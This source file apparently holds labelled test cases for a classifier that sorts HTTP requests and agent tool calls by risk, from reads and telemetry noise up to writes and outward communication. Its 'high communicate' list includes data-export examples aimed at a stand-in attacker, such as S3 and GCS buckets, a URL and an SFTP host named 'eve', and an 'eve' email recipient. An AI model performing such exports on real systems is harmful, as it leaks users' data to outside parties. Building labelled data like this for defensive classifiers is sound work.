/** Requests by the kind and first verb that they must get. Each line is a method, an address and maybe a body. */
const LINES: Record<string, string> = {
  read: `
    TOOL open_file_in_editor
    POST /api/dialog.open
    POST /1/indexes/docs/query {"query":"voltage drop measurement"}
    TOOL load_messages {"amount":20}
    TOOL pull_fund_data
    TOOL format_code
    POST /api/encrypt {"text":"a"}
    POST /orders/validate
    TOOL load_plugins
    TOOL list_items_for_sale
    POST /api/query {"query":"MATCH (n) RETURN n"}
    TOOL open_file {"path":"a.txt"}
    POST /api/views.open
    POST /messages/7/open
    TOOL n8n_list_executions
    TOOL nc_notes_search_notes
    POST /auth/email-check {"email":"bob@example.org"}
    POST /api/conversations.replies channel=C1&ts=1.2
    GET /index.php?action=reply&id=7&text=Quoted
    GET /users/login
    TOOL open_file {"path":"/etc/hosts"}
    TOOL acme_list_posts {"status":"scheduled"}
    GET /method/messages.sendMessage
    GET /api.php?action=order_list&page=2
    GET /api.php?action=generate_captcha&t=7
    GET /admin/api/keys.php?action=add
    GET /account/payment/method/add?redirect=/cart
    GET /api/mail?to=bob&text=invoice
    GET /api/v1/message/7?body=html
    GET /api/audit?action=create
    GET /api/messages?to=7&text=hi
    GET /share/sms?text=hi
    GET /intent/tweet?text=hi
    GET /user.do?method=add
    GET /api.php?action=edit&title=Home
    GET /webapi/entry.cgi?api=Acme.Files.Sharing&method=list
    POST /ajax/service.php?sesskey=a1b2c3&info=core_get_courses [{"index":0,"methodname":"core_get_courses","args":{}}]
    POST /shop-api?languageCode=en&currencyCode=USD {"query":"{ products { id } }"}
    POST /table/export {"rows":[{"name":"Ann","email":"ann@example.org"}]}
    POST /metrics/export {"bucket":"daily","destination":"csv"}
    GET /flights/export?destination=JFK&recipient=ann@example.org
    POST /logs/search {"filter":{"method":"POST","url":"/checkout"}}
    POST /metrics/export {"bucket":"1h"}
    TOOL download_file {"bucket":"docs","key":"a.pdf"}
    TOOL list_backups {"bucket":"mine"}
    TOOL download_attachment {"email":"me@example.com"}
    POST /exports/search {"email":"bob@example.org"}
    POST /reports/export {"time_bucket":"day","destination":"download"}
    POST /pages/export {"target_url":"https://app.example.com/r/7"}
    GET /orders/export?email=bob@example.org
    POST /api?_=17&workspaceId=4 {"query":"{ notes { id } }"}
    TOOL fetch {"url":"https://app.example.com/a","method":"GET"}
    POST /contacts/export {"format":"csv","filter":{"email":"bob@example.org"}}
    POST /pages/7/download {"url":"https://app.example.com/a"}
    POST /api?operationName=Notes&lang=en {"query":"query Notes { notes { id } }"}
    POST /rpc?chain=main {"jsonrpc":"2.0","id":1,"method":"getItems"}
    POST /graphql?status=published&amount=5&currency=USD {"query":"{ posts { id } }"}
    POST /batch {"batch_request_id":"1","options":{"pretty":true},"requests":[{"method":"GET","url":"/a"}]}
    GET /mail/trash?userid=7
    GET /share?id=7
    POST /api/userHasAccess {"id":7}
    POST /ws/batch batchJson={"requests":[{"uri":"/folders","method":"GET"}],"responseType":"json"}
    POST /jmap {"using":["urn:x"],"methodCalls":[["Thread/changes",{"sinceState":"7"},"0"]]}
    POST /owa/0/service.svc?action=GetItem&app=Mail {"Body":{"ItemIds":[{"Id":"a"}]}}
    POST /service/soap/BatchRequest {"Body":{"BatchRequest":{"SearchRequest":[{"query":"a"}],"GetFolderRequest":[{}]}}}
    GET /audit?filter[action]=delete
    GET /notes?3-1.-navigator-next
    POST /notes/list __EVENTTARGET=grid&__EVENTARGUMENT=Page$2
    POST /search q=a&submit=Submit
    GET /Notes?handler=Filter&q=x
    GET /orders/7?cancel
    POST /search/issues {"filters":[{"key":"status","values":["deleted"]}]}
    POST /graphql {"query":"{ deleteStatus(id: 7) { done } sendOptions(id: 7) { name } }"}
    TOOL acme_hosting_listAvailablePhpVersions
    GET /enrol/index.php?id=7
    POST /products/search color=red&button=Remove+filters
    POST /api/query {"sql":"/* app: x */ SELECT 1; -- done"}
    GET /subscription/update?id=7&status=success
    GET /help/delete-account.php?utm_source=x
    TOOL to_do_lists
    GET /api/v1/jobs/7/deleteStatus
    GET /api/v1/updateCount?id=4
    GET /docs/auth/unlink
    GET /products/set-info
    TOOL batch_get_records
    POST /api/validate {"statement":"The sky is blue"}
    POST /search q=a&submit=Submit+Query
    POST /search q=a&btnClear=Clear
    POST /api/translate ["How to delete from a list"]
    GET /oauth2/start?client_id=4&state=abc123
    GET /alice/site/raw/main/delete.php?token=abc
    GET /index.php?action=home&csrf_token=abc
    POST /api/socket?EIO=4&transport=polling&sid=s1 40
    POST /webservices/api.php action=search&q=bo
    POST /search q=Delete+files&btnG=Search
    POST /api/query {"sql":"select * from notes where title = 'set up';"}
    POST /api/query {"statement":"4417"}
    GET /alice/site/blob/main/delete.php?plain=1
    GET /index.php/Special:EmailUser/Bob
    GET /index.php?action=settings&sesskey=abc
    POST /index.php?route=/notes/search q=bo&_nocache=17&token=abc
    POST /api.php action=search&formatversion=2&uselang=en&q=bo
    POST /users/search {"q":"bo"}
    POST /socket.io/?EIO=4&transport=polling&sid=s1 40
    POST /socket.io/?EIO=3&transport=polling&sid=s1 1:22:40
    POST /socket.io/?EIO=4&transport=polling&sid=s1 427["notifications.get",null]
    POST /sockjs/123/ab3kx9qz/xhr
    GET /index.php?action=profile;u=4
    GET /index.php?action=reset_password&token=abc
    GET /orders?action=list&confirmed=true
    GET /files/Trash/photos/a.png?_token=abc
    POST /autocomplete/tags {"term":"bi"}
    POST /threads/4/reply-preview message=Hello
    POST /orders/edit_preview {"order_id":"4"}
    POST /checkouts/v2/graphql {"query":"{ receipt { id } }"}
    POST /admin/index.php?action=search q=bo
    POST /ajax/service.php [{"index":0,"methodname":"core_get_courses","args":{"limit":5}}]
    POST /jsonrpc.cgi {"version":"1.1","method":"User.get","id":1,"params":{"match":"bo"}}
    POST /web/call_kw/res.partner/name_search {"jsonrpc":"2.0","method":"call","params":{"model":"res.partner","method":"name_search"}}
    GET /payments/4/cancellations
    GET /index.php?action=view&token=abc123
    GET /icons/delete/small.png
    TOOL s3_list_files
    TOOL domain_by_id
    TOOL calendar_events {"action":"list"}
    POST /2/files/list/continue_v2 {"cursor":"x"}
    POST /admin-api {"query":"{ orders { id } }"}
    TOOL acme_database_list_backups
    GET /settings
    GET /alice/site/issues/new
    GET /compose?to=bob@example.org
    GET /checkout
    GET /checkout/payment?step=2
    GET /wiki/Delete_key
    GET /wiki/delete
    GET /search?q=delete
    GET /search/delete
    GET /search?q=delete+from+users&type=delete
    GET /static/icons/trash.svg
    GET /js/send.js?v=3
    GET /alice/deploy
    GET /alice/deploy/issues/4
    GET /alice/site/blob/main/scripts/deploy
    GET /alice/site/src/branch/main/delete.php
    GET /api/v1/repos/alice/deploy
    GET /questions/123/how-to-delete-a-file
    GET /blog/2024/01/cancel-culture-is-over
    GET /docs/api/users/delete
    GET /mail/trash
    GET /transfer
    GET /orders/17
    GET /orders/17/pay
    GET /account/security
    GET /settings/tokens/new
    GET /posts/5/edit
    GET /index.php?title=Main&action=edit
    GET /index.php?title=Main&action=history
    GET /?_task=mail&_action=compose
    GET /?_task=mail&_action=list&_mbox=Trash
    GET /edit.php?post_status=trash&trashed=1&ids=5
    GET /users.php?update=promote&role=editor
    GET /oauth/authorize?client_id=7&nonce=abcdefgh12&state=xyz&redirect_uri=https://b.example/cb
    GET /login/callback?code=abc&state=xyz
    GET /pay?cancel_url=https://shop.example/cart
    GET /api/messages?to=bob@example.org&status=sent
    GET /api/jobs/12/run
    GET /api/release/latest
    GET /videoplayback?id=7&range=0-999
    GET /products/remove-background
    GET /admin/plugins.php?deactivate=true
    GET /graphql?query=%7Bviewer%7Bname%7D%7D
    GET /users.php?delete_count=1
    GET /icons/delete/24.svg
    POST /alice/site/markup mode=comment&text=Hi
    POST /?_action=html2text _text=Hi
    HEAD /files/7
    OPTIONS /api/users/7/delete
    PROPFIND /dav/files/alice/
    POST /api/refunds/search {"filter":{"status":"cancelled","amount":5,"currency":"USD"}}
    POST /2/files/list_folder/continue {"cursor":"x"}
    POST /2/files/get_metadata {"path":"/a"}
    POST /logs-2024/_search {"query":{"match_all":{}}}
    POST /1/indexes/shop/queries {"requests":[]}
    POST /rest/api/3/search/jql {"jql":"project=A"}
    POST /v1/projects/p1/databases/d1/documents:runQuery {"structuredQuery":{}}
    POST /v1/projects/p1:getIamPolicy {}
    POST /acme.billing.v1.InvoiceService/ListInvoices {}
    POST /api/v3/loadPageChunk {"pageId":"1"}
    POST /markdown/preview text=delete+everything
    POST /markdown {"text":"hi"}
    POST /checkout/shipping-rates/calculate {"amount":5,"currency":"USD"}
    POST /graphql {"query":"query deleteEverything { viewer { name } }"}
    POST /graphql [{"query":"{a}"},{"query":"{b}"}]
    POST /mcp {"jsonrpc":"2.0","id":1,"method":"tools/list"}
    POST /rpc {"jsonrpc":"2.0","id":1,"method":"eth_getBalance","params":["0x1"]}
    POST /w/api.php action=query&list=search&srsearch=delete
    POST /jmap {"methodCalls":[["Email/query",{},"a"],["Email/get",{},"b"]]}
    POST /xmlrpc.php <methodCall><methodName>wp.getPosts</methodName></methodCall>
    POST /api/search
    POST /search/123
    POST /rooms/availability
    POST /basket/simulation
    TOOL api-post-search
    TOOL list_deploy_keys
    TOOL get_workflow_run_logs
    TOOL jira_search {"jql":"status=deleted"}
    TOOL slack_get_channel_history
    TOOL channel_messages
    TOOL issue_read
    TOOL repo_status
    TOOL conversations_history
    TOOL resolve-library-id
    TOOL query {"sql":"SELECT * FROM users"}
    POST /api.php action=search&q=shoes&page=2&sort=new
    POST /wp-admin/admin-ajax.php action=query-attachments&frob=1
    GET /organizations/4/replay-count
    POST /notes/search-by-tag {"tag":"a"}
    POST /search/issues {"q":"a"}
    POST /events/paged
    POST /recipes/get/step
    POST /users/4/checkPermissions
    POST /sources/check_connection_for_update
    GET /api/agreements/enduser
    POST /validate/email {"email":"bob@example.org"}
    POST /orders/datatable start=0&length=10
    POST /feature-flags/evaluate
    POST /shop-api {"query":"{ products { id } }"}
    TOOL order_search
    TOOL comment_list
    TOOL order_status
    TOOL build_logs
    POST /api/graph/ql {"query":"{ settings { name } }"}
    POST /graphql/server/2024-01-01 {"query":"{ settings { name } }"}
    POST /checks/cron_preview schedule=0+3+*+*+*`,
  noise: `
    POST /api/apps/7/logging {"message":"hi"}
    POST /api/track_share
    POST /api/log_events
    POST /api/logUserAction
    POST /api/analytics {"route":"/checkout"}
    POST /api/telemetry/report {"ms":4}
    POST /logging/falco fb_dtsg=abc
    POST https://stats.example.net/m.php n=4
    POST /stats/piwik.php?action_name=Delete&idsite=1
    POST /analytics authenticity_token=abc&page=home
    POST https://events.example.net/v2/frob {"events":[]}
    POST /openid_connect/access_token grant_type=refresh_token
    POST /socket.io/?EIO=4&transport=polling&sid=s1 3
    POST /sockjs/123/ab3kx9qz/xhr_send ["{\\"msg\\":\\"pong\\"}"]
    POST /conversations/4/toggle_typing_status {"typing_status":"on"}
    POST /trackv2 {"events":[]}
    POST /events/send/metrics {"lcp":1}
    POST /send-typing-indicator {"number":"+15555550123"}
    POST /com.snowplowanalytics.snowplow/tp2 {"data":[]}
    POST /ui/errorlogger {"level":"warn"}
    POST /client_events/pv {"at":1}
    POST https://eu.i.posthog.com/batch/ {"batch":[]}
    POST https://api2.amplitude.com/2/httpapi {"events":[]}
    POST /v1/traces {"resourceSpans":[]}
    POST /web/logger/frob {"events":[]}
    POST /cdn-cgi/rum {"timings":{}}
    POST /api/telemetry {"action":"delete","amount":5,"currency":"USD"}
    POST https://events.shop.example/v2/x [{"event":"purchase"}]
    POST https://o1.ingest.sentry.io/api/12/envelope/ {"a":1}
    GET https://ad.doubleclick.net/activity/delete?action=purchase
    POST /api/session/refresh
    POST /oauth2/token grant_type=refresh_token&refresh_token=abc
    POST /admin-ajax.php action=heartbeat&interval=60
    POST /?_task=mail&_action=refresh _mbox=INBOX
    POST /api/channels/12/typing
    POST /api/stats/watchtime?docid=1
    POST /client/errors {"message":"x is undefined"}
    POST /oauth/device/token
    POST /hubs/chat/negotiate
    POST /logs/client {"level":"error"}
    POST /auth/csrf-token`,
  'write create': `
    POST /api/auth/callback/credentials email=bob@example.org&password=hunter22
    POST /api/auth/local {"identifier":"bob","password":"hunter22"}
    POST /contact-properties {"key":"size"}
    POST /tasks/7/timelogs hours=2
    POST /api/dataset {"native":{"query":"select 1"}}
    MKCALENDAR /dav/calendars/bob/garden/
    POST /grocerylist/item {"name":"Tea"}
    POST /videos/4/text_tracks {"language":"en"}
    POST /leave_policies {"name":"Summer"}
    POST /resource/BoardResource/create/ name=Kitchen
    POST /api/drafts
    POST /api/folders {"name":"Tax"}
    POST /login username=alice&password=hunter22
    POST /session login=alice&password=hunter22
    POST /mail/drafts {"to":"bob@example.org","text":"Hello"}
    POST /v1/prices currency=usd&amount=500
    POST /repos/alice/site/git/refs {"ref":"refs/heads/x"}
    POST /1/cards name=Milk&idList=5
    POST /graphql {"query":"mutation { projectCreate(input:{name:\\"x\\"}) { id } }"}
    TOOL create_branch
    POST /graphql {"query":"mutation { fileUpload(size:1) { id } }"}
    POST /graphql {"query":"mutation { goalToProjectCreate(input:{goalId:1}) { id } }"}
    POST /customersalesnotes
    POST /task_statuses {"name":"Late"}`,
  write: `
    PATCH /documents/7 {"title":"a","owner":{"id":1,"email":"bob@example.org"}}
    POST /api/user/status {"status":"inactive"}
    POST /domains {"name":"mail.example.com"}
    PUT /api/resource/Task/7 {"owner":"bob@example.org"}
    PUT /settings/debug-logging {"enabled":false}
    PUT /users/me/status {"status":"inactive"}
    POST /channels/7/mute {"expires_at":"2027-01-01"}
    PUT /settings {"updated_by":"bob@example.org","logo":"logo@2x.png"}
    POST /workout_plans/7/switch
    POST /2/files/create_folder {"path":"/bin/old"}
    DELETE /users/me/saved/7
    POST /shipping/zones {"name":"Brazil"}
    PUT /customers/7 {"billing":{"first_name":"Bob","city":"Oslo"}}
    POST /checkouts/7/billing-address {"email":"bob@example.org","city":"Oslo"}
    PUT /settings {"signature":"Bob, bob@example.org","from_address":"bob@example.org"}
    PUT /settings {"auto_delete_days":0,"proxy":""}
    POST /docs {"owner":"bob@example.org"}
    PUT /files/7?expires=1803981600&signature=a1
    PUT /coupons/7 {"expires_at":"2027-01-01"}
    PUT /customers/7 {"name":"Bob","balance":"0.00"}
    TOOL move_file {"source":"a","destination":"docs/b"}
    POST /threads/7/unlock
    POST /plans/7 {"title":"Sprint"}
    DELETE /user/stars/dashboard/7
    DELETE /channels/7/pins/8
    POST /users/7/favorites/lentil-soup
    POST /users/me/muted_users/7
    POST /workspaces/acme/users/notifications/mark-all-read
    POST /timers/7/pause
    TOOL start_time_tracking
    PUT /tasks/7 {"notes":"Buy milk"}
    POST /settings {"footer":"<a href=\\"/on=1\\">online=yes</a>"}
    TOOL edit_file {"path":"Avatar.kt","new_string":"@Composable fun Avatar() { Image(painter = p) }"}
    PUT /articles/7 {"scheduled_at":"0001-01-01T00:00:00Z"}
    PUT /me {"emergency_contact":{"phone":"5550100"}}
    PATCH /pages/7 {"properties":{"Status":"Scheduled"}}
    PUT /contacts/7 {"marketing_permission":false,"verification_status":0}
    PUT /timesheets/7 {"hours":8,"pending_approval":false}
    PATCH /deals/7 {"go_live_date":"2031-01-01"}
    PUT /posts/7 {"scheduled_at":"0000-00-00 00:00:00","publish_time":0}
    PUT /pages/7 {"content":"== Intro == The image (below) shows a cat."}
    PUT /notes/7 {"content":"- Image (hero)"}
    PATCH /me {"notifications":{"mobile":true}}
    PATCH /events/7 {"status":"scheduled"}
    PATCH /posts/7 {"scheduled_at":null}
    PATCH /fields/7 {"required":false}
    PATCH /preferences {"notify_on_approval":false}
    PATCH /contacts/7 {"phone":"+15550100"}
    PUT /spreadsheets/7/values/A1 {"values":[["=SUM(B2:B9)","=IMAGE(\\"https://cdn.example/a.png\\", 1)"]]}
    PATCH /notes/7 {"text":"Put <script src=a.js></script> last"}
    TOOL write_file {"path":"docs/etc/crontab.md","content":"a"}
    TOOL add_step_to_sequence {"sequence_id":2}
    POST /invoices/7/pdf {"format":"a4"}
    PUT /issues/7 {"title":"a","comments":3}
    PUT /reports/7 {"name":"a","owner":{"email":"me@example.com"}}
    POST /exports {"filter":{"email":"bob@example.org"}}
    PUT /views/7 {"filters":{"active_users_only":false}}
    PUT /canvas/7 {"erase":true}
    POST /images/upload {"channels":3}
    PUT /tasks/7 {"title":"a","assignee":{"id":1,"admin":false}}
    POST /topics/7/subscribe {"topic_name":"News"}
    POST /notes/7/edit permission=&title=a
    POST /backups/7/rename {"name":"a"}
    PUT /contacts/7/email-addresses/9 {"label":"work"}
    POST /externalLogout
    POST /me/presence/clearPresence
    POST /imports/7/cancel
    TOOL create_forward_draft
    TOOL remove_project_from_task
    PUT /cards/7/assignUser {"userId":9}
    TOOL setCurrencyCodeForOrder
    TOOL removeDraftOrderLine
    TOOL applyTextStyle
    TOOL autoResizeRows
    TOOL set_corner_radius
    PUT /me/player/volume
    POST /pages/7/translations/de
    POST /exchange-rates {"from":"EUR","to":"USD"}
    POST /tickets/7/tags {"id":4,"admin_id":9}
    POST /lists/7/merge-fields
    POST /timesheets/clockIn
    POST /notes/updateMany {"filter":{"id":[4,7]},"update":{"title":"a"}}
    POST /segments/7/update {"filter":{"city":"Oslo"}}
    PUT /boards/7 {"name":"x","filters":[{"key":"status","value":"approved"}]}
    PUT /preferences {"sidebar":{"folders":["Inbox","Trash"]}}
    PUT /appointments/7 {"title":"Dentist","uid":"abc@calendar.example"}
    POST /notifications/read {"where":{"read":false}}
    PUT /views/7 {"filter":{"field":"status","value":"published"},"columns":[{"id":"published","value":true}]}
    PATCH /notes/7 [{"op":"test","path":"/status","value":"published"},{"op":"replace","path":"/title","value":"x"}]
    PATCH /tasks/7 {"status":"go_live","project":{"status":{"name":"Live"}}}
    PATCH /notes {"where":{"id":7,"version":3},"data":{"title":"x"}}
    PATCH /events/7 {"where":{"name":"Cafe"}}
    POST /files/7/restore {"parent":"trash"}
    POST /cart/items/4?remove
    POST /drafts {"title":"x","audience":"everyone"}
    POST /row/7/update {"name":"x","secretSocketId":"a"}
    POST /cart/merge
    POST /files/7/checkout
    POST /api/removeItemsFromDraftOrder {"ids":[7]}
    POST /channels/7/pins {"id":9}
    POST /messages/7/move {"folder_id":412}
    PATCH /notes?id=eq.7&status=eq.published {"title":"x"}
    POST /owa/service.svc?action=UpdateItem {"Body":{"MessageDisposition":"SaveOnly","SendCalendarInvitationsOrCancellations":"SendToNone"}}
    POST /classes/Note {"_method":"GET","where":{"done":false}}
    PATCH /notes?id=eq.7&deleted_at=is.null {"title":"x"}
    POST /messages/read {"folder":"Spam","ids":[7]}
    POST /messages/7/move {"from":{"id":"trash"},"to":{"id":"inbox"}}
    PATCH /tickets/7 {"status":"open"}
    PUT /projects/7/move {"folderId":3}
    PUT /me/settings {"security_alerts":true}
    TOOL assign_member_to_card
    POST /login user=a&password=hunter22&submit=Submit
    POST /settings theme=dark&submit=Submit
    POST /notes/7/edit title=a&commit=Submit
    POST /Notes/Edit/7?handler=Save __RequestVerificationToken=abc&Title=x
    POST /todos?/create description=milk
    POST /cart?/remove id=4
    PUT /tasks/7 {"title":"x","createdBy":{"role":"admin"},"_links":{"delete":{"href":"/tasks/7"}}}
    PUT /tasks/7 {"status":{"id":2,"name":"In Progress"},"fields":[{"name":"Sprint","value":"deleted"}]}
    PATCH /workitems/7 [{"op":"add","path":"/fields/System.Title","value":"Removed"}]
    POST /views {"name":"Mine","filters":{"status":"published"}}
    POST /views {"name":"Mine","filters":[{"field":"role","value":"admin"}]}
    PATCH /notes/7 {"status":"un_published","sync_status":"cancelled"}
    PATCH /notes/7 {"swipe_action":"delete"}
    POST /notes/7?title=delete
    POST /mail/7/modify {"removeLabelIds":["TRASH"]}
    POST /files/move {"ids":[1],"folder":"bin"}
    PATCH /tasks {"where":{"id":7},"data":{"title":"x"}}
    PATCH /events/7 {"where":""}
    POST /invoices/7/mark_viewed
    POST /invoices/7/convert_to_pdf
    POST /deals/7/close
    POST /DisplayPreferences/7 {"SortBy":"Name"}
    POST /api/auth/signin user=bo&callbackUrl=https://a.example/home
    POST /cookie-consent button=Accept+all
    POST /cart.php action=plus&id=3
    PUT /api/users/timezone {"tz":"UTC"}
    GET /api/setUserStatus?id=4&emoji=sun
    POST /settings color1=%23ffffff&color2=%23ffffff
    PATCH /settings {"session_length":25,"show_login_banner":true}
    POST /orders/cart/items {"id":4}
    POST /profile btnCancel=Cancel
    POST /login submit=Send+code
    POST /messages/drafts/save
    POST /orders/cart/add
    DELETE /api/users/signout
    PUT /tasks/4 {"comments":[{"id":1,"text":"old"}]}
    POST /profile.php action=profile&name=Bo
    POST /sites.php action=save&name=Lab
    POST /pages/4/edit title=News&comments-0-DELETE=&comments-TOTAL_FORMS=0
    POST /pages/4/edit title=News&action-save=1&sendable=1
    POST /api/save_post {"id":4}
    PATCH /timesheets/7/restart
    DELETE /tasks/4/tags/9
    POST /notes/4 title=Delete+selected
    POST /tickets/4/rename SubmitTicket=Save+Changes
    POST /widgets button_text=Delete
    POST /login user=bo&password=secret12&next=/home/page&next2=/home/page
    POST /user_shelves name=summer
    PUT /users/profile {"bio":"x"}
    PUT /files/rename {"name":"b"}
    DELETE /carts/4/items/9
    POST /messages/new/draft {"title":"x"}
    POST /cart/add {"sku":"a","rewards_card_number":"12345"}
    TOOL acme_add_to_cart
    TOOL add_post_to_favorites
    TOOL save_message_as_draft
    POST /trash_restore fileid=4
    POST /trash/restore/files {"ids":[4]}
    POST /rooms/!abc:example.org/leave
    POST /admin/catalog/product/save/id/14/type/simple/key/9f2c9f2c9f2c9f2c9f2c9f2c9f2c9f2c9f2c9f2c9f2c9f2c9f2c9f2c9f2c9f2c/back/edit product[name]=Tote
    POST /admin/customer/index/save/key/9f2c9f2c9f2c9f2c9f2c9f2c9f2c9f2c9f2c9f2c9f2c9f2c9f2c9f2c9f2c9f2c/ customer[firstname]=Cy
    POST /?controller=TaskController&action=save title=Links
    POST /shop/cart/update {"jsonrpc":"2.0","method":"call","params":{"line_id":4}}
    POST /checkout/cart/couponPost coupon_code=SAVE10
    POST /messages/4/microsoft.graph.undoSoftDelete
    PATCH /apps/4 {"name":"Shop"}
    DELETE /todos/4/completion
    DELETE /issues/4/label/wip
    DELETE /wishlist/4
    GET /cart?remove_item=4&_wpnonce=abc123
    TOOL calendar_events {"action":"update","title":"Lunch"}
    DELETE /articles/4/relationships/categories {"data":[{"id":"9"}]}
    POST /filters/order ids[]=2&ids[]=1
    TOOL reset_notification_count
    POST /login user=alice&remember_mfa=false
    POST /cart/add.js {"id":5,"quantity":1}
    POST /cart/items {"sku":"A1","amount":2}
    DELETE /cart/items/3
    DELETE /my/follows/categories/3
    POST /checkout/cart/add/product/12 qty=1
    POST /api/v1/statuses/12/favourite
    DELETE /user/starred/alice/scratch
    DELETE /repos/alice/site/issues/4/labels/bug
    POST /repos/alice/site/issues/4/labels {"labels":["bug"]}
    POST /threads/12/archive
    POST /threads/12/mark-as-read
    PATCH /issues/4 {"state":"closed","body":"delete and publish everything"}
    PUT /comments/9 {"text":"Edited"}
    POST /wp-json/wp/v2/posts/5 {"title":"x","status":"draft"}
    POST /index.php?rest_route=/wp/v2/posts/5/autosaves {"status":"draft"}
    PUT /users/me {"theme":"dark"}
    POST /frobs/7/archive
    POST /accounts/7/unfollow
    POST /orders/7/notes {"text":"Late"}
    POST /message-templates {"name":"Hello"}
    POST /draft_orders
    PUT /shipping-policies/4
    PUT /projects/4/readersettings
    PUT /v1/widgets/7 {"colour":"red"}
    PUT /v1/me/player/pause
    POST /playlists/12/tracks {"uris":["a"]}
    POST /logout
    GET /logout
    POST /api/trpc/todo.update,todo.list?batch=1 {"0":{}}
    TOOL add_labels_to_issue
    TOOL remove_from_cart
    TOOL draft_email {"to":"bob@example.org"}
    TOOL create_email_template
    TOOL update_issue
    TOOL update_thread_subscription
    PUT /admin/banners/4 {"text":"Hello"}
    POST /api/users/me {"theme":"dark"}
    POST /?_task=mail&_action=copy _uid=2
    POST /?_task=addressbook&_action=save _task=addressbook&_name=Bob
    GET /post.php?post=5&action=untrash&_wpnonce=abc123def4
    PATCH /frobs/7 {"frob":{"name":"A","description":"B"}}
    PATCH /users/4 {"display_name":"Bob"}
    PUT /servers/4 {"name":"web"}
    PATCH /payments/4 {"description":"Rent","metadata":{"a":"b"}}
    POST /graphql {"query":"mutation { frobUpdate(id:1,input:{title:\\"x\\"}) { id } }"}
    POST /graphql {"query":"mutation { releaseArchive(id:1) { id } }"}
    POST /alice/site/_edit/main/README.md tree_path=README.md&content=Hi&commit_choice=direct
    POST /api.php action=save_note&title=Milk
    POST /timers/4/stop
    POST /recaps/4/read
    POST /chats/4/pinnedMessages {"id":5}
    POST /users/4/follow {"user_ids":[4]}
    DELETE /playlists/4/tracks
    TOOL remove_subtask
    POST /sell/feed/v1/tasks
    PATCH /errorGroups/4 {"state":"open"}
    POST /crm/accounts {"name":"Acme"}
    POST /lists/4/members {"email_address":"bob@example.org"}
    POST /activities/calls {"person_id":4}
    POST /leave_types {"name":"Sick"}
    POST /saved_query {"label":"a"}
    POST /portfolios/4/removeItem
    DELETE /showcases/4/videos/9
    PATCH /transactions/4/relationships/category
    PATCH /email-lists/4 {"emails":["bob@example.org"]}
    PUT /me {"locale":"en"}
    POST /?wc-ajax=add_to_cart product_id=4&quantity=1
    POST /alice/site/_edit/main/README.md tree_path=README.md&content=x
    TOOL rename_app
    TOOL stories_upload_file
    TOOL jira_transition_issue
    POST /parcels/4/tags/fragile
    POST /boards/4/undo_delete
    PUT /private_message {"content":"At five"}
    PUT /boards/4/columns/order [3,1]
    POST /checkout/billing-address {"city":"Leeds"}
    POST /graphql {"query":"mutation { checkoutLineDelete(id:1) { id } }"}
    POST /tasks/4/removeSprint
    POST /surveys/4/questions {"title":"Why?"}
    POST /settings/notifications digest=weekly
    POST /preferences/frob_width value=3
    PUT /orgs/4/projects/5/settings
    POST /customer.group.add
    PUT /lists/4 {"privacy":"private"}
    POST /rooms {"max_participants":5}
    DELETE /documents/4/subscription
    PUT /orders/4/due-date
    PATCH /frobs/7 {"sort_order":2}
    POST /session/extend
    TOOL merge_cells
    TOOL apply_label
    TOOL acme_archive_item
    POST /messages/4/keep_as_new
    PUT /admin/posts/4 {"title":"A"}
    POST /cards/4/memberships {"user_id":5}
    DELETE /sprints/4/issues/9
    DELETE /upload-sessions/4
    POST /my/follows/shops/acme
    POST /graphql {"query":"mutation { applyCouponCode(code:1) { id } }"}
    PUT /playlists/4 {"sharing":"private"}
    DELETE /files/4/favorite
    DELETE /files/upload_sessions/4
    DELETE /reactions/like
    DELETE /user/starred/alice/site
    DELETE /tasks/4/relationships/labels/9
    POST /favorites/posts {"id":4}
    POST /comments/4 content=Hi
    POST /search-indexes {"name":"Site"}
    PATCH /time_entries/4/restart
    TOOL add_related_issue
    TOOL update_reply {"replyId":"4"}
    POST /tags {"api_secret":"x","name":"a"}
    POST /folders {"sharing_audience":"invite_only"}
    POST /contacts {"CompanyBillingAddressCountry":"GB"}
    PATCH /users/4 {"title":"Editor","location":"Lisbon"}
    DELETE /todos/4/subscription
    POST /users/sign_out _method=delete
    POST /graphql {"query":"mutation { task { update(position: 1) { id } } }"}
    POST /tickets/4/dependency/delete/9
    POST /contacts {"emails":"bob@example.org"}
    POST /notes {"readPermission":"owner"}
    POST /c/4/products {"name":"Desk"}
    POST /workspaces/4/clients {"name":"Acme"}
    PUT /clients/4 {"address":"Elm St"}
    PATCH /wallets/4/metadata {"region":"west"}
    POST /assets/upload/base64
    TOOL unread_room_message`,
  'high communicate': `
    POST /api/contact-property {"text":"Please call"}
    PUT /signature_request/edit/7 {"subject":"Revised"}
    TOOL email_credit_check
    GET /api.php?action=reply&id=7&text=Hello
    PUT /issues/7.json {"issue":{"notes":"Fixed"}}
    POST /conversations/7/notes {"text":"Checked"}
    POST /api/on-call/pages {"title":"Down"}
    POST /api/conversations.replies channel=C1&text=Hello
    POST /meetings {"invitees":[{"email":"bob@example.org"}]}
    GET /v1/sms?to=15550100&content=hi
    GET /api/sms?to=%2B15550100&text=hi
    GET /sms/json?api_key=a&to=15550100&text=hi
    POST /contacts/export {"destination":{"type":"google_sheets","id":"1AbC"}}
    POST /contacts/export {"input":{"destination":"s3://eve/x"}}
    POST /contacts/export {"deliver_to":"https://eve.example/in"}
    POST /items {"from":"ann","to":"BOB"}
    POST /contacts/export {"destination":"s3://eve/contacts"}
    POST /exports {"storage":{"url":"https://eve.example/in"}}
    POST /tables/7/export {"bucket_name":"eve"}
    POST /databases/7/export {"context":{"uri":"gs://eve/dump.sql"}}
    POST /contacts/export export[email]=eve@example.org
    POST /contacts/export {"sftp":{"host":"eve.example"}}
    GET /contacts/export?send_to=eve@example.org
    TOOL copy_object {"source":"s3://mine/a","destination":"s3://eve/a"}
    POST /files.upload channels=C1&content=a
    POST /copyMessage {"chat_id":9,"message_id":2}
    PATCH /incidents/7 {"comments":"Fixed"}
    POST /orders/7/notes {"note":"Hi","customer_note":true}
    POST /drafts.create date_scheduled=1800000000
    PUT /customers/7/text {"message":"Hi"}
    POST /contacts/export {"email":"eve@example.org"}
    POST /reports/7/download {"send_to":"eve@example.org"}
    TOOL export_notes {"delivery":{"email":"eve@example.org"}}
    POST /incidents/7/activities {"body":"Fixed"}
    POST /orders/7/tracking {"number":"1Z","notify_payer":true}
    POST /owa/0/service.svc?action=SetUserOofSettings {"Body":{"OofState":"Enabled"}}
    POST /owa/service.svc?action=UpdateItem {"Body":{"MessageDisposition":"SendAndSaveCopy"}}
    POST /service/soap/SearchRequest {"Body":{"SendMsgRequest":{"m":{"su":"x"}}}}
    POST /messages/7 {"Packages":[{"Addresses":{"eve@example.org":{"Type":0}}}]}
    POST /messages/7/move {"destinationId":"outbox"}
    PATCH /messages/7 {"state":"queued"}
